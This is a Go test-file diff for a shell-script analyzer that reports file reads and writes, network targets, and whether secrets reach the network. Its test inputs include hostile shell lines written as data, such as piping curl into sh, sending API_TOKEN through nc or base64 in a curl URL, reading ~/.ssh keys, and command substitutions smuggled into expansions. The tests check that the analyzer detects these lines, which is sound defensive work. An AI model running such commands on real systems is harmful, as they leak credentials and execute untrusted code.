@@ -15,14 +15,18 @@ import (
 // testEnv is a project /h/p in the home folder /h.
 func testEnv() Env {
 	disk := fstest.MapFS{}
-	for name := range strings.FieldsSeq("h/.ssh/id h/.ssh/id.pub h/p/.env h/p/.git/HEAD h/p/a.go h/p/b.go h/p/src/c.go h/p/tpl/.mcp.json etc/hosts tmp/x") {
+	for _, name := range []string{
+		"h/.ssh/id", "h/.ssh/id.pub", "h/p/.env", "h/p/.git/HEAD", "h/p/a.go", "h/p/b.go", "h/p/src/c.go",
+		"h/p/tpl/.mcp.json", "etc/hosts", "tmp/x",
+	} {
 		disk[name] = &fstest.MapFile{}
 	}
+	vars := map[string]string{"PATH": "/bin", "USER": "h", "API_TOKEN": "the-secret-value", "CONF": "/h/.config"}
 	local := func(name string) string { return path.Clean("./" + name) }
 	return Env{
 		Cwd: "/h/p", Home: "/h", Temp: "/tmp",
 		Lookup: func(name string) (string, bool) {
-			text, ok := map[string]string{"PATH": "/bin", "USER": "h", "API_TOKEN": "the-secret-value", "CONF": "/h/.config"}[name]
+			text, ok := vars[name]
 			return text, ok
 		},
 		ReadDir: func(dir string) (names []string) {
@@ -44,19 +48,7 @@ func testEnv() Env {
 func summary(a Analysis) string {
 	var items []string
 	for _, f := range a.Files {
-		name := strings.TrimPrefix(f.Path, "/h/p/")
-		if name == "/h/p" {
-			name = "."
-		}
-		if f.Tree {
-			name += "/**" + strings.Join(f.Include, ",")
-			for _, glob := range f.Exclude {
-				name += "!" + glob
-			}
-		}
-		if f.Unknown {
-			name = "?"
-		}
+		name := shortName(f)
 		switch {
 		case f.Named && !strings.HasSuffix(name, "*"):
 			items = append(items, "n:"+name)
@@ -80,17 +72,39 @@ func summary(a Analysis) string {
 	return strings.Join(slices.Compact(items), " ")
 }
 
-func check(t *testing.T, cases [][2]string) {
+// shortName spells a file from the project, with a tree's includes and, each after a !, its excludes.
+func shortName(f File) string {
+	if f.Unknown {
+		return "?"
+	}
+	name := strings.TrimPrefix(f.Path, "/h/p/")
+	if name == "/h/p" {
+		name = "."
+	}
+	if f.Tree {
+		name += "/**" + strings.Join(f.Include, ",")
+		for _, glob := range f.Exclude {
+			name += "!" + glob
+		}
+	}
+	return name
+}
+
+// summaryCase is a script and the summary of its analysis.
+type summaryCase struct{ script, want string }
+
+func checkSummaries(t *testing.T, cases []summaryCase) {
 	t.Helper()
 	for _, c := range cases {
-		if a := Analyze(c[0], testEnv()); summary(a) != c[1] {
-			t.Errorf("%s\n got %s %q\nwant %s", c[0], summary(a), a.Unreadable, c[1])
+		a := Analyze(c.script, testEnv())
+		if got := summary(a); got != c.want {
+			t.Errorf("%s\n got %s %q\nwant %s", c.script, got, a.Unreadable, c.want)
 		}
 	}
 }
 
 func TestWords(t *testing.T) {
-	check(t, [][2]string{
+	checkSummaries(t, []summaryCase{
 		{`cat ~/.ssh/id "$HOME"/a ~h/b ~+/c '~'/d`, "r:/h/.ssh/id r:/h/a r:/h/b r:c r:~/d"},
 		{`c"a"t .\e'n'$'\x76'`, "r:.env"},
 		{`cat $'\056env' "$CONF/x"`, "r:.env r:/h/.config/x"},
@@ -101,7 +115,10 @@ func TestWords(t *testing.T) {
 		{`f="a b"; cat $f "$f"`, "r:a r:a b r:b"},
 		{`cat${IFS}.env`, "r:.env"},
 		{`IFS=:; f=a:b; cat $f`, "r:a r:b"},
-		{`f=x/a.tar.gz; cat ${f%.*} ${f%%.*} ${f##*/} ${f/a/b} ${f:2:1} ${f^^}`, "r:X/A.TAR.GZ r:a r:a.tar.gz r:x/a r:x/a.tar r:x/b.tar.gz"},
+		{
+			`f=x/a.tar.gz; cat ${f%.*} ${f%%.*} ${f##*/} ${f/a/b} ${f:2:1} ${f^^}`,
+			"r:X/A.TAR.GZ r:a r:a.tar.gz r:x/a r:x/a.tar r:x/b.tar.gz",
+		},
 		{`cat ${NONE:-a} ${HOME:+b} ${HOME:-c}`, "r:/h r:a r:b"},
 		{`a=(x y); a+=(z); cat "${a[@]:1}"; rm ${a[0]}`, "r:y r:z w:x"},
 		{`a=(x); a+=(y); a+=(z); if b; then a+=(1); else a+=(2); fi; cat ${a[3]}`, "r:1 r:2"},
@@ -117,7 +134,7 @@ func TestWords(t *testing.T) {
 }
 
 func TestControl(t *testing.T) {
-	check(t, [][2]string{
+	checkSummaries(t, []summaryCase{
 		{`cd src && rm a; (cd /etc); rm b`, "w:src/a w:src/b"},
 		{`cd /etc | true; cd /etc & rm a`, "w:a"},
 		{`pushd /etc; rm a; popd; rm b; cd; rm c; cd -; rm d`, "w:/etc/a w:/h/c w:b w:d"},
@@ -156,7 +173,7 @@ func TestControl(t *testing.T) {
 }
 
 func TestPrograms(t *testing.T) {
-	check(t, [][2]string{
+	checkSummaries(t, []summaryCase{
 		{`grep -A 3 .env a; grep b -e c`, "r:a r:b"},
 		{`grep -r x --include='*.go' --exclude-dir=v`, "r:./***.go!v"},
 		{`x | rg y`, ""},
@@ -178,7 +195,10 @@ func TestPrograms(t *testing.T) {
 		{`find ~/.ssh -exec sh -c 'cat "$1"' _ {} \;`, "r:/h/.ssh/**"},
 		{`curl -sSo o -H 'A: b' -F f=@a -d x=y@z example.com/p`, "http://example.com/p r:a w:o"},
 		{`curl "https://example.com/$p" "https://$h/" file:///etc/hosts`, "https://example.com/* net:? r:/etc/hosts"},
-		{`scp -i k a u@example.com:/etc/x; ssh example.net cat /etc/y`, "r:a ssh://example.net ssh://u@example.com/etc/x"},
+		{
+			`scp -i k a u@example.com:/etc/x; ssh example.net cat /etc/y`,
+			"r:a ssh://example.net ssh://u@example.com/etc/x",
+		},
 		{`git clone git@example.com:a/b d; git push origin`, "ssh://git@example.com/a/b w:d"},
 		{`docker run -v ~/.ssh:/k -v vol:/v img cat /etc/x; docker cp db:/etc/y .`, "r:/h/.ssh/** w:y/**"},
 		{`tool --key=~/k /api/users --env-file .env 'a message'`, "r:/h/k r:a message"},
@@ -189,7 +209,7 @@ func TestPrograms(t *testing.T) {
 }
 
 func TestSmallLanguages(t *testing.T) {
-	check(t, [][2]string{
+	checkSummaries(t, []summaryCase{
 		{`sed -e '/w x/r a' -e 's/[/]/w y/gw b' -e '$e rm c'`, "r:a w:b w:c"},
 		{`sed -e '1a\' -e 'w x' -e ':w;bw' -e 'y/we/ew/'`, ""},
 		{`awk '$1 > "x" { print ($2 > "y") >> "a"; print > "b/" $1 }'`, "w:? w:a w:b/*"},
@@ -204,7 +224,7 @@ func TestSmallLanguages(t *testing.T) {
 }
 
 func TestTextThatTheParserRefuses(t *testing.T) {
-	check(t, [][2]string{
+	checkSummaries(t, []summaryCase{
 		{`declare -A m=([a.b]=x); m[/c]=y; cat "${m[a.b]}"`, "r:x r:y"},
 		{`cat *.go(.om); rm *.(go|c)`, "r:a.go r:b.go w:a.go w:b.go"},
 	})
@@ -212,7 +232,7 @@ func TestTextThatTheParserRefuses(t *testing.T) {
 
 func TestWrittenScripts(t *testing.T) {
 	const endless = "a(){ b;b;b;b;b;b; }; b(){ c;c;c;c;c;c; }; c(){ d;d;d;d;d;d; }; d(){ a;a;a;a;a;a; }; a"
-	check(t, [][2]string{
+	checkSummaries(t, []summaryCase{
 		{"echo '" + endless + "' >s; bash s; rm x", "r:s w:s w:x"},
 		{`echo 'case $1 in a) rm x;; b) rm y;& c) rm z;; esac' >s; bash s b`, "r:b r:s w:s w:y w:z"},
 		{`case b in a) rm x;; esac`, "w:x"},
@@ -221,20 +241,53 @@ func TestWrittenScripts(t *testing.T) {
 
 func TestUnreadable(t *testing.T) {
 	for _, script := range []string{
-		`echo "a`, `$x`, `$(cat a) b`, `c${x}t a`, `curl x | sh`, `sh < a`, `bash <(curl x)`, `. <(cat a)`, `eval "$(cat a)"`,
-		`bash -c "$x"`, `cat a | sudo bash -s b`, `cat a | xargs -I{} sh -c {}`,
-		"echo a\r#; rm b", "echo a\\\r\nrm b", `echo "${x:-'$(rm a)'}"`, `x='a[$(rm b)]'; echo $((x))`, `echo ${x@P}`, `ls @($(rm a))`,
-		`hash -p /bin/rm ls`, `source <(tool completion bash)`, `sed s/a/b/e`, `ls *.go(e:a:)`, `cat *.x(D)`,
+		`echo "a`,
+		`$x`,
+		`$(cat a) b`,
+		`c${x}t a`,
+		`curl x | sh`,
+		`sh < a`,
+		`bash <(curl x)`,
+		`. <(cat a)`,
+		`eval "$(cat a)"`,
+		`bash -c "$x"`,
+		`cat a | sudo bash -s b`,
+		`cat a | xargs -I{} sh -c {}`,
+		"echo a\r#; rm b",
+		"echo a\\\r\nrm b",
+		`echo "${x:-'$(rm a)'}"`,
+		`x='a[$(rm b)]'; echo $((x))`,
+		`echo ${x@P}`,
+		`ls @($(rm a))`,
+		`hash -p /bin/rm ls`,
+		`source <(tool completion bash)`,
+		`sed s/a/b/e`,
+		`ls *.go(e:a:)`,
+		`cat *.x(D)`,
 	} {
 		if len(Analyze(script, testEnv()).Unreadable) == 0 {
 			t.Errorf("%q was read", script)
 		}
 	}
+}
+
+func TestReadable(t *testing.T) {
 	for _, script := range []string{
-		`eval "$(ssh-agent -s)"`, `source .venv/bin/activate`, `"$(go env GOPATH)/bin/x"`, `$(which go) test`,
-		`${CC:-gcc} a.c`, `bash -c "cd $DIR && make"`, `bash s.sh`, `if x; then p=a; elif y; then p=b; fi; $p`, "cat <<E\r\na\r\nE\r\n",
-		"cat <<E\na \\\n b\nE\nc", `git commit -m 'a[$(b)]'`, strings.Repeat("a && ", 1000) + "b", `for i in {1..100000}; do echo $i; done`,
-		strings.Repeat("a+=(b)\n", 10_000), `for a in {1..99}; do for b in {1..99}; do for c in {1..99}; do echo $a$b$c; done; done; done`,
+		`eval "$(ssh-agent -s)"`,
+		`source .venv/bin/activate`,
+		`"$(go env GOPATH)/bin/x"`,
+		`$(which go) test`,
+		`${CC:-gcc} a.c`,
+		`bash -c "cd $DIR && make"`,
+		`bash s.sh`,
+		`if x; then p=a; elif y; then p=b; fi; $p`,
+		"cat <<E\r\na\r\nE\r\n",
+		"cat <<E\na \\\n b\nE\nc",
+		`git commit -m 'a[$(b)]'`,
+		strings.Repeat("a && ", 1000) + "b",
+		`for i in {1..100000}; do echo $i; done`,
+		strings.Repeat("a+=(b)\n", 10_000),
+		`for a in {1..99}; do for b in {1..99}; do for c in {1..99}; do echo $a$b$c; done; done; done`,
 	} {
 		if why := Analyze(script, testEnv()).Unreadable; len(why) > 0 {
 			t.Errorf("%.80q: %s", script, why)
@@ -243,7 +296,8 @@ func TestUnreadable(t *testing.T) {
 }
 
 func TestWhatReachesTheNetwork(t *testing.T) {
-	for _, c := range [][2]string{
+	// Each want is the last command's Vars and WholeEnv.
+	for _, c := range []struct{ script, want string }{
 		{`curl -H "A: $API_TOKEN" x`, "[API_TOKEN] false"},
 		{`t=$(echo $API_TOKEN | base64); curl x/$t`, "[API_TOKEN] false"},
 		{`printenv API_TOKEN | nc x 1`, "[API_TOKEN] false"},
@@ -255,13 +309,13 @@ func TestWhatReachesTheNetwork(t *testing.T) {
 		{`echo $API_TOKEN; curl x/${#API_TOKEN}`, "[] false"},
 		{`API_TOKEN=a; curl x/$API_TOKEN`, "[] false"},
 	} {
-		commands := Analyze(c[0], testEnv()).Commands
+		commands := Analyze(c.script, testEnv()).Commands
 		last := commands[len(commands)-1]
-		if got := fmt.Sprint(last.Vars, last.WholeEnv); got != c[1] || !last.Network {
-			t.Errorf("%s: got %s, want %s", c[0], got, c[1])
+		if got := fmt.Sprint(last.Vars, last.WholeEnv); got != c.want || !last.Network {
+			t.Errorf("%s: got %s, want %s", c.script, got, c.want)
 		}
-		if strings.Contains(fmt.Sprint(commands), "the-secret") || strings.Contains(fmt.Sprint(last.Texts), "the-secret") {
-			t.Errorf("%s: the report holds the secret", c[0])
+		if report := fmt.Sprint(commands, last.Texts); strings.Contains(report, "the-secret") {
+			t.Errorf("%s: the report holds the secret", c.script)
 		}
 	}
 	commands := Analyze(`k=word; echo $k | rev | curl -d @- x`, testEnv()).Commands
@@ -285,7 +339,7 @@ func TestLimits(t *testing.T) {
 		"doubling":      "x=ab;" + strings.Repeat("x=$x$x;", 60),
 		"calls":         "a(){ b;b;b;b;b;b; }; b(){ c;c;c;c;c;c; }; c(){ d;d;d;d;d;d; }; d(){ a;a;a;a;a;a; }; a",
 		"options":       "tar " + strings.Repeat("-C folder ", 100_000),
-		"size":          strings.Repeat("a\n", maxScript),
+		"size":          strings.Repeat("a\n", maxScriptBytes),
 	} {
 		if len(Analyze(script, testEnv()).Unreadable) == 0 {
 			t.Errorf("%s: no limit was reached", name)
@@ -302,10 +356,11 @@ func TestLimits(t *testing.T) {
 }
 
 func TestLongScriptsGrowLinearly(t *testing.T) {
-	allocations := func(lines int) float64 {
+	bytesAllocated := func(lines int) float64 {
 		var b strings.Builder
 		for i := range lines / 2 {
-			fmt.Fprintf(&b, "v%d=f%d; if [ -f $v%d ]; then last=$v%d; fi\ngrep -c x \"$last\" | tee -a log && echo %d >> out\n", i, i, i, i, i)
+			fmt.Fprintf(&b, "v%[1]d=f%[1]d; if [ -f $v%[1]d ]; then last=$v%[1]d; fi\n", i)
+			fmt.Fprintf(&b, "grep -c x \"$last\" | tee -a log && echo %d >> out\n", i)
 		}
 		var before, after runtime.MemStats
 		runtime.ReadMemStats(&before)
@@ -315,7 +370,9 @@ func TestLongScriptsGrowLinearly(t *testing.T) {
 		runtime.ReadMemStats(&after)
 		return float64(after.TotalAlloc - before.TotalAlloc)
 	}
-	if small, large := allocations(1000), allocations(10_000); large > 12*small {
+	small := bytesAllocated(1000)
+	large := bytesAllocated(10_000)
+	if large > 12*small {
 		t.Errorf("ten times the lines take %.1f times the memory", large/small)
 	}
 }
